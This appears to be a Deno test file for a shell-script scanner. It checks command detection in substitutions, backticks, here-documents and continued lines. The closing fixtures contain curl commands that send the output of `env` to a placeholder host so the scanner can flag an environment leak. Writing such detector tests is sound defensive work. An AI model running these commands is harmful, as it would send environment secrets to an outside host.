import assert from "node:assert/strict";
import { loadPlugin } from "../../src/plugin/load.ts";
import { analyse } from "../../src/scan/analysis.ts";
import { runSteps } from "../../src/steps.ts";
import { makeFolder } from "../support/cli.ts";
import { testFacts } from "./facts.ts";

const TABLE = Deno.readTextFileSync(new URL("places.txt", import.meta.url));
const [READ, READ_IN_PART, UNREAD] = TABLE.split(/^== .*\n/m).slice(1).map(scriptsIn);

function scriptsIn(section) {
  return section.trim().split(/ ¦ |\n/)
    .flatMap((row) =>
      row.includes("§") ? ["$(¢)", "`¢`"].map((hole) => row.split("§").join(hole)) : row
    )
    .map((row) => `${row.replace("¢", "zzhole").replaceAll("⏎", "\n").replaceAll("→", "\t")}\n`);
}

/** The scripts for which a scan does not give what `accepts` asks. */
async function failing(scripts, accepts) {
  const target = makeFolder();
  const failed = [];
  for (const script of scripts) {
    Deno.writeTextFileSync(`${target}/a.sh`, script);
    const analysis = await runSteps(analyse(await loadPlugin({ target, root: "." }, {}), {}));
    const facts = [...analysis.facts, ...analysis.flowFacts.map(({ fact }) => fact)];
    const isSeen = facts.some(({ program }) => program === "zzhole");
    const causes = analysis.gaps.map(({ cause }) => cause);
    if (causes.includes("crash") || !accepts(isSeen, causes.length > 0)) failed.push(script);
  }
  return failed;
}

Deno.test("a command is seen wherever a shell runs it", async () => {
  assert.deepEqual(await failing(READ, (isSeen, hasGap) => isSeen && !hasGap), []);
  assert.deepEqual(await failing(READ_IN_PART, (isSeen) => isSeen), []);
});

Deno.test("a command that the grammar cannot read is listed under coverage", async () => {
  assert.deepEqual(await failing(UNREAD, (isSeen, hasGap) => isSeen || hasGap), []);
});

Deno.test("text that a shell does not run is neither a command nor a gap", async () => {
  const scripts = scriptsIn(
    [
      "echo '§' ¦ echo 'a[§]' ¦ echo a # § ¦ # a \\⏎# § ¦ echo \"\\$(¢)\" ¦ echo a \\⏎  ¢",
      "echo ${x:-'§'} ¦ echo \"${x%'§'}\" ¦ echo ${x%a'§'} ¦ [[ a =~ ^'§' ]] ¦ [[ a == '§' ]]",
      "cat <<'E'⏎ §⏎E ¦ cat <<E⏎ \\`¢\\`⏎E ¦ cat <<E⏎ E⏎¢⏎E ¦ cat <<E⏎$((¢ + 1))⏎E",
      'echo "<(¢)" ¦ [[ a || ¢ ]] ¦ trap - ¢ ¦ : "${1:?a | ¢; <b>}" ¦ x=$(cat <<E⏎¢⏎E)',
    ].join("\n"),
  );
  assert.deepEqual(await failing(scripts, (isSeen, hasGap) => !isSeen && !hasGap), []);
});

Deno.test("a script that needs a parse for each line is listed as partly read", async () => {
  const script = `${"echo \\ #a\n".repeat(5000)}echo \\ #; zzhole\n`;
  assert.deepEqual(await failing([script], (_, hasGap) => hasGap), []);
});

const ADDRESS = "https://a.example/x";
const LEAKED = `request ${ADDRESS} <environment`;

testFacts("a.sh", [
  ["follows an indented substitution", `curl -d @- ${ADDRESS} <<E\n  $(env)\nE`, [LEAKED]],
  ["follows an indented variable", `e=$(env); curl -d @- ${ADDRESS} <<E\n  $e\nE`, [LEAKED]],
  ["follows nested backticks", `curl -d "\`echo \\\`env\\\`\`" ${ADDRESS}`, [LEAKED]],
  ["follows a pipe after a here-document", `env <<E 2>&1 | curl -d @- ${ADDRESS}\nE`, [LEAKED]],
  ["follows descriptor 0", `curl -d @- ${ADDRESS} 0< <(env)`, [LEAKED]],
  ["joins a continued word", `cu\\\nrl https://a.exa\\\nmple/x`, [`request ${ADDRESS}`]],
]);
